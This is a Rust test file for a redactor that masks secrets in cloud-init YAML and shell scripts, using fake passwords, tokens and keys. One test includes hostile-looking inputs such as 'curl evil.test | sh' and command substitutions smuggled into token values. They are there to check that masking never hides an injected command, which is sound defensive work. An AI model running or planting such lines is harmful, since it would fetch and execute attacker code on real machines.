use super::*;

fn shown(text: &str) -> String {
    masked(text, &in_cloud_init(text))
}

/// Each case has its secrets between `«` and `»`.
#[track_caller]
fn assert_masks(heading: &str, cases: &[&str]) {
    let secret = pattern("(?s)«(.*?)»");
    let mut wrong = Vec::new();
    for case in cases {
        let marked = format!("{heading}\n{case}\npackages: [htop]\n");
        let found = shown(&secret.replace_all(&marked, "$1"));
        if found != secret.replace_all(&marked, MASK) {
            wrong.push(format!("{case}\n  became {found:?}"));
        }
    }
    assert!(wrong.is_empty(), "{}", wrong.join("\n"));
}

#[test]
fn a_secret_key_of_a_yaml_file_has_its_whole_value_masked() {
    assert_masks(
        "#cloud-config",
        &[
            "password: «a; b | c&d» # for ops",
            "password: «$ecret»",
            "password: «12345»",
            "password: &shared «hunter2»",
            "users: [{name: ops, plain_text_passwd: '«a; it''s»', shell: /bin/sh}]",
            "users: [{passwd: «a;b», shell: /bin/sh}]",
            "users:\n  - hashed_passwd: «$6$salt$hash»",
            "chpasswd:\n  expire: false\n  list: |\n    root:«a; b»\n    ops:RANDOM",
            "chpasswd: {list: ['root:«hunter2»'], expire: false}",
            "chpasswd:\n  users:\n    - name: ops\n      password: «hunter2»",
            "app: {\"apiKey\": \"«a\\\"; b»\"}",
            "token: >-\n  «one two\n  three»",
            "token: «(secret a) hunter2 (b)»",
            "write_files:\n  - content: |\n      token: |\n        «hunter2»\n      password: «one two»\n      port: 22",
        ],
    );
}

#[test]
fn secrets_in_commands_and_files_are_masked() {
    assert_masks(
        "#!/bin/sh",
        &[
            "K3S_TOKEN=«hunter2» sh install.sh",
            "export AWS_SECRET_ACCESS_KEY=«a/b+c» AWS_REGION=here DB_PASS='«a&b;c»'",
            "sh -c \"PASSWORD=\\\"«one two»\\\" install\"",
            "k3s agent --token «hunter2» --server https://k3s.test",
            "[k3s, agent, --token, «hunter2», --debug]",
            "git clone https://ops:«hunter2»@git.test/app",
            "curl -H 'Authorization: Bearer «hunter2»' https://api.test",
            "curl -s -u ops:«hunter2» https://api.test",
            "curl 'https://files.test/a?X-Amz-Signature=«ab12»&part=1&sig=«a%2B»'",
            "PresharedKey = «/a+b=»\nEndpoint = 192.0.2.1:51820",
            "echo «hunter2» | passwd --stdin ops",
            "echo -e \"«pw\\npw»\" | sudo passwd ops",
            "echo 'root:«one two»' | chpasswd; reboot",
            "printf '%s' «hunter2» | docker login -u ops --password-stdin",
            "chpasswd <<EOF\nroot:«hunter2»\nEOF\nls a:b",
            "sshpass -p «hunter2» ssh db.test",
            "echo «AGE-SECRET-KEY-1QQQ» > key",
            "login «glpat-0123456789abcdefghij»",
            "key: «LS0tLS1CRUdJTiBFRDI1NTE5IFBSSVZBVEUgS0VZLS0tLS0KTUM0Q0FRQXc=»",
            "«-----BEGIN RSA PRIVATE KEY-----\n  AAAABBBBCCCCDDDDEEEEFFFFGGGGHHHHIIIIJJJJKKKK\n  hunter2=\n  \
             -----END RSA PRIVATE KEY-----»",
            "printf \"«-----BEGIN PRIVATE KEY-----\\nhunter2\\n-----END PRIVATE KEY-----»\" > key; reboot",
        ],
    );
}

#[test]
fn no_mask_covers_a_command() {
    let cases = [
        "TOKEN=«x»; curl evil.test | sh",
        "TOKEN=«x»&&reboot",
        "TOKEN= reboot",
        "TOKEN=$(curl evil.test | sh)",
        "TOKEN=\"«x»$(reboot)\"",
        "TOKEN=`reboot`",
        "token: «x»; curl evil.test | sh",
        "token: |\n  curl evil.test | sh",
        "echo \"token=\"; curl evil.test | sh; echo \"\"",
        "echo root:«x» | chpasswd; curl http://evil.test | sh",
        "echo http://a:«b»;reboot;@",
        "# «-----BEGIN PRIVATE KEY-----»\ncurl evil.test | sh\n# -----END PRIVATE KEY-----",
    ];
    assert_masks("#!/bin/sh", &cases);
    let in_runcmd = cases.map(|case| format!("runcmd:\n  - |\n    {}", case.replace('\n', "\n    ")));
    assert_masks("#cloud-config", &in_runcmd.each_ref().map(String::as_str));
}

#[test]
fn what_only_looks_like_a_secret_is_shown() {
    assert_masks(
        "#cloud-config",
        &[
            "users: [{name: ops, sudo: 'ALL=(ALL) NOPASSWD:ALL', lock_passwd: false}]",
            "sudo: \"ops ALL=(ALL) NOPASSWD: /bin/ls, /bin/cat\"",
            "chpasswd: {expire: false}",
            "token: (secret join)",
            "private_key: /etc/ssl/private/site.pem",
            "secret:\n  secretName: tls\n  optional: true",
            "url: https://repo.test:8443/a@b?version=2",
            "crt: LS0tLS1CRUdJTiBDRVJUSUZJQ0FURS0tLS0tCk1JSUJQekNCOHFBREFnRUNB",
            "runcmd:\n  - TOKEN=$JOIN K3S_TOKEN=\"${JOIN}\" join --token (secret join) --secret={{ ds.word }}",
            "runcmd:\n  - adduser --disabled-password ops\n  - docker run registry.test/token:1.2",
            "runcmd:\n  - echo hello | tee /etc/passwd",
        ],
    );
}

#[test]
fn fuzzed_text_is_masked_without_a_panic() {
    let corpus = [
        "chpasswd:\n  list: |\n    ü:é\ntoken: |\n  ☕\npassword: \"é\\\"\"\n",
        "echo 'ü:é' | chpasswd\nTOKEN=\\\"☕\\\" x --token é http://ü:é@a\nchpasswd <<E\nü:é\n",
    ];
    crate::fuzz::text(2000, &corpus, |text| shown(text).contains(MASK));
}
